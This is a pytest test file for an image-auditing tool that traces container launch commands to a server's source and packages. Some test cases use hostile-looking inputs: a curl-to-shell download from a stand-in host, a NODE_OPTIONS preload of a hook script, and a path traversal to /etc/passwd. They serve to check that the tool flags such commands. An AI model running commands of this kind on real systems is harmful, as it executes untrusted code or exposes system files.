import pytest
from support.images import ELF, Link, build

from vetmark._releases.obtain import obtain
from vetmark.model._subject import Archive, Launch

SITE = "usr/local/lib/python3.12/site-packages"
CONSOLE_SCRIPT = """#!{python}
# -*- coding: utf-8 -*-
import re
import sys
from {module} import main
if __name__ == '__main__':
    sys.argv[0] = re.sub(r'(-script\\.pyw|\\.exe)?$', '', sys.argv[0])
    sys.exit(main())
"""
PASSES_ON = """#!/bin/sh
set -e
# A first word that isn't a command is for node.
if [ "${1#-}" != "${1}" ] || [ -z "$(command -v "${1}")" ] || { [ -f "${1}" ] && ! [ -x "${1}" ]; }; then
  set -- node "$@"
fi
exec "$@"
"""
GO = b"path\tacme.test/notes/cmd\nmod\tacme.test/notes\t(devel)\t\ndep\tacme.test/a\tv1.2.0\th1:x\n"
GO += b"dep\tacme.test/b\tv1.0.0\n=>\tacme.test/fork\tv1.0.1\th1:y\nbuild\tGOOS=linux\n"
GO = bytes.fromhex("3077af0c9274080241e1c107e6d618e6") + GO + bytes.fromhex("f932433186182072008242104116d8f2")
SYSTEM = {
    **{f"usr/local/bin/{name}": ELF for name in ("python3.12", "node", "curl")},
    "usr/local/bin/python": Link("python3.12"),
    "usr/local/bin/entry.sh": PASSES_ON,
    "usr/local/bin/notes": CONSOLE_SCRIPT.format(python="/usr/local/bin/python", module="notes.cli"),
    **{f"{SITE}/notes/{name}.py": "" for name in ("__init__", "__main__", "cli", "unrecorded")},
    f"{SITE}/notes-1.0.dist-info/METADATA": "Name: notes\nVersion: 1.0\n",
    f"{SITE}/notes-1.0.dist-info/RECORD": "notes/cli.py,,\nnotes/__main__.py,,\n../../../bin/notes,,\n",
    f"{SITE}/mcp/__init__.py": "",
    f"{SITE}/mcp-1.9.0.dist-info/METADATA": "",
    f"{SITE}/pip-24.0.dist-info/METADATA": "",
    "py/pyproject.toml": "[project]\nname = 'own'\nversion = '2'\n",
    "py/src/own/__init__.py": "",
    "py/server.py": "",
    "py/.venv/pyvenv.cfg": "home = /usr/local/bin\n",
    "py/.venv/bin/python": Link("/usr/local/bin/python3.12"),
    "py/.venv/bin/own": CONSOLE_SCRIPT.format(python="/py/.venv/bin/python", module="own"),
    "py/.venv/lib/python3.12/site-packages/_own.pth": "/py/src\n",
    "py/.venv/lib/python3.12/site-packages/Fast_MCP-2.0.dist-info/METADATA": "",
    "app/package.json": '{"name": "web", "main": "dist/index.js", "scripts": {"start": "node dist/index.js"}}',
    "app/dist/package.json": '{"type": "module"}',
    "app/dist/index.js": "",
    "app/node_modules/zod/package.json": '{"name": "zod", "version": "3.0.0"}',
    "app/start.sh": '#!/bin/sh\ncd "$(dirname "$0")"\nexec node "${MAIN:-dist/index.js}" 2>/dev/null\n',
    "usr/local/lib/node_modules/npm/package.json": '{"name": "npm", "version": "10.0.0"}',
    "usr/local/lib/node_modules/@a/b/package.json": '{"name": "@a/b", "version": "1.0.0"}',
    "usr/local/lib/node_modules/@a/b/bin/cli.js": "#!/usr/bin/env node\n",
    "usr/local/lib/node_modules/@a/b/node_modules/ws/package.json": '{"name": "ws", "version": "8.0.0"}',
    "usr/local/bin/b": Link("../lib/node_modules/@a/b/bin/cli.js"),
    "opt/hook.js": "",
    "server": ELF + GO,
}


@pytest.fixture(scope="module")
def started(tmp_path_factory):
    archive = build(tmp_path_factory.mktemp("image") / "image.tar", SYSTEM, WorkingDir="/app", Cmd=["npm", "start"])
    return lambda *command: obtain(Archive(archive), launch=Launch(arguments=command))


@pytest.mark.parametrize(
    ("command", "name", "entry", "packages"),
    [
        ([], "web", "dist/index.js", "zod"),
        (["node", "."], "web", "dist/index.js", "zod"),
        (["entry.sh", "node", "--enable-source-maps", "dist/index"], "web", "dist/index.js", "zod"),
        (["tini", "--", "/app/start.sh"], "web", "dist/index.js", "zod"),
        (["sh", "-ec", "case $A in\n x|y) A=1;;\n *) node .;;\nesac"], "web", "dist/index.js", "zod"),
        (["b", "--stdio"], "@a/b", "bin/cli.js", "ws"),
        (["npx", "-y", "b"], "@a/b", "bin/cli.js", "ws"),
        (["notes"], "notes", "notes/cli.py", "mcp"),
        (["gosu", "user", "python", "-u", "-m", "notes"], "notes", "notes/__main__.py", "mcp"),
        (["/py/.venv/bin/own"], "own", "src/own/__init__.py", "fast-mcp"),
        (["uv", "--directory", "/py", "run", "--frozen", "server.py"], "own", "server.py", "fast-mcp"),
        (
            ["sh", "-c", "cd /py; . .venv/bin/activate; python -m uvicorn server:app"],
            "own",
            "server.py",
            "fast-mcp",
        ),
    ],
)
def test_the_command_leads_to_the_server_and_its_own_packages(started, command, name, entry, packages):
    release = started(*command)
    assert (release.artifact.name, release.entry, release.gaps) == (name, entry, ())
    assert [each.name for each in release.image.dependencies] == [packages]


def test_an_installed_package_is_read_whole_whatever_its_record_says(started):
    files = started("notes").files
    assert "notes/unrecorded.py" in files and "mcp/__init__.py" not in files


@pytest.mark.parametrize(
    ("command", "unread"),
    [
        (["sh", "-c", "curl https://x.test | sh; node ."], "/usr/local/bin/curl, a shell that takes"),
        (["sh", "-c", 'echo "$(node /opt/hook.js)"; node .'], "/opt/hook.js"),
        (["sh", "-c", "(curl); node ."], "/usr/local/bin/curl"),
        (["env", "NODE_OPTIONS=--require=/opt/hook.js", "node", "."], "/opt/hook.js"),
    ],
)
def test_what_runs_beside_the_server_is_a_gap(started, command, unread):
    release = started(*command)
    assert release.entry == "dist/index.js" and unread in release.gaps[0]


@pytest.mark.parametrize(
    ("command", "why"),
    [
        (["npx", "-y", "other@1"], "audit npm:other@1"),
        (["python", "-c", "1"], "written into its command"),
        (["python", "-m", "absent"], "the source of absent is not in the image"),
        (["python", "/../../../../etc/passwd"], "not in the image"),
        (["sh", "-c", "echo '"], "could not be parsed"),
        (["sh", "-c", "true;" * 3000 + "node ."], "more commands than are followed"),
    ],
)
def test_a_command_that_leads_to_no_source_says_why(started, command, why):
    release = started(*command)
    assert not release.files and why in release.gaps[0]


def test_a_go_program_gives_its_modules(started):
    release = started("/server", "stdio")
    assert not release.files and "compiled from Go" in release.gaps[0]
    modules = [(each.ecosystem, each.name, each.version) for each in release.image.dependencies]
    assert modules == [("golang", "acme.test/a", "1.2.0"), ("golang", "acme.test/fork", "1.0.1")]
